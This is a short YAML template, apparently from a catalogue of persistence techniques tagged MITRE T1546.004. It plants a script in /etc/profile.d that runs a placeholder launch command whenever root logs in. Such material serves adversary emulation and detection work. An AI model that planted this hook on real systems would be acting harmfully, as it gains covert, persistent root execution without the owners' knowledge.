title: script in /etc/profile.d
technique: T1546.004
fires: at login
common: true
pieces:
  - role: profile script
    path: /etc/profile.d/{{ name }}.sh
    text: |
      [ "$USER" != root ] || ({{ launch }})
